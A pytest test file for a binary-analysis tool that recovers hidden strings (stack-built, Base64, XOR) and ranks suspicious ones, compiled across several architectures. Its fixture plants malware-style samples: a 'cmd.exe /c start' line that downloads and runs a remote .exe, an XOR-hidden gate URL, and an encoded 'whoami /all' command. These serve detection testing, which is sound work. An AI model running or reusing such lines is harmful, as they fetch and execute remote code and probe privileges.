"""Strings that a program builds or decodes, and those that lie under Base64 or XOR."""

import base64
import zlib

import pytest

from tests.fixtures import build_source
from tests.fixtures.planted import planted_program
from tests.support import LAUNCHERS

SECRET = "https://hidden.example.org/gate.php"


def hidden(ask, path, **arguments):
    return ask("list_strings", path, only="hidden", **arguments)["strings"]


@pytest.mark.parametrize(
    ("target", "level"),
    [
        ("pe-x86", "-O0"),
        ("pe-x86-64", "-O2"),
        ("elf-x86-64", "-O1"),
        ("elf-thumb", "-Os"),
        ("macho-arm64", "-O2"),
        ("elf-mipsel", "-O2"),
        ("elf-riscv64", "-O2"),
    ],
)
def test_each_planted_string_is_found_in_its_function(ask, target, level):
    source, planted = planted_program(seed=7, each=2)
    program = build_source(source, target, name="planted", opt=level)
    rows = [row for row in hidden(ask, program.path) if row["kind"] in ("stack", "decoded")]
    users = {style: f"sub_{program.symbols[f'use_{style}']:x}" for style in planted.values()}
    assert {row["text"]: row["used_by"] for row in rows} == {
        text: [users[style]] for text, style in planted.items()
    }
    for row in rows:
        style = planted[row["text"]]
        # Once a compiler has unrolled a tight loop, either name is right.
        if not style.startswith("tight"):
            assert row["kind"] == ("stack" if style.startswith("stack") else "decoded")
        if style == "rc4":
            assert row["note"] == f"by sub_{program.symbols['rc4']:x}"
    in_one = hidden(ask, program.path, function=users["heap"])
    assert {planted[row["text"]] for row in in_one} == {"heap"}
    assert not set(planted) & {row["text"] for row in ask("list_strings", program.path)["strings"]}


def test_an_ordinary_program_hides_nothing(ask):
    assert hidden(ask, LAUNCHERS / "t64.exe") == []


@pytest.fixture(scope="module")
def wrapped():
    def encoded(data):
        return base64.b64encode(data).decode()

    xored = ",".join(str(byte ^ 0x9C) for byte in SECRET.encode() + b"\0")
    source = f"""int puts(const char *), printf(const char *, ...);
        const unsigned char xored[] = {{{xored}}};
        int use_xor(void) {{ return puts((const char *)xored); }}
        int use_base64(void) {{
            puts("-enc {encoded("whoami /all please".encode("utf-16-le"))}");
            puts("{encoded(zlib.compress(bytes(range(200)), wbits=31))}");
            return puts("{encoded(b"a word in your ear")}");
        }}
        int main(int count) {{
            puts("GetEnvironmentStringsAndMore"), puts("0123456789abcdef0123456789abcdef");
            puts("100% of it"), puts("%APPDATA%\\\\cache"), puts("a%20b%20c"), puts("%Y-%m-%d");
            printf("%-8s has %5.2f%%\\n", "it", 1.0), printf("count%n", &count);
            puts("cmd.exe /c start http://198.51.100.7/a.exe"), puts("Thank you for waiting");
            return use_xor() + use_base64();
        }}"""
    return build_source(source, "elf-x86-64", name="wrapped", opt="-O0", flags=["-w"])


def test_base64_and_xor_are_read_without_running_anything(ask, wrapped):
    rows = hidden(ask, wrapped.unstripped)
    assert {(row["kind"], row.get("note") or row["text"], *row["used_by"]) for row in rows} == {
        ("base64", "whoami /all please", "use_base64"),
        ("base64", "a word in your ear", "use_base64"),
        ("base64", "decodes to gzip data", "use_base64"),
        ("xor", "key 0x9c", "use_xor"),
    }
    (xored,) = (row for row in rows if row["kind"] == "xor")
    assert (xored["text"], int(xored["addr"], 16)) == (SECRET, wrapped.symbols["xored"])


def test_format_strings_are_told_from_other_percent_signs(ask, wrapped):
    rows = ask("list_strings", wrapped.unstripped, only="format")["strings"]
    assert {row["text"]: (row["tags"], row["used_by"]) for row in rows} == {
        "%-8s has %5.2f%%\n": (["format"], ["main"]),
        "count%n": (["format", "format-write"], ["main"]),
    }


def test_ranking_puts_the_telling_strings_first_and_loses_none(ask, wrapped):
    rows = ask("list_strings", wrapped.path, all=True, rank=True)["strings"]
    texts = [row["text"] for row in rows]
    assert set(texts[:2]) == {SECRET, "cmd.exe /c start http://198.51.100.7/a.exe"}
    assert all("url" in row["tags"] for row in rows[:2])
    assert texts.index("Thank you for waiting") < texts.index("__libc_start_main") < texts.index("libc.so.6")
    assert sorted(texts) == sorted(r["text"] for r in ask("list_strings", wrapped.path, all=True)["strings"])
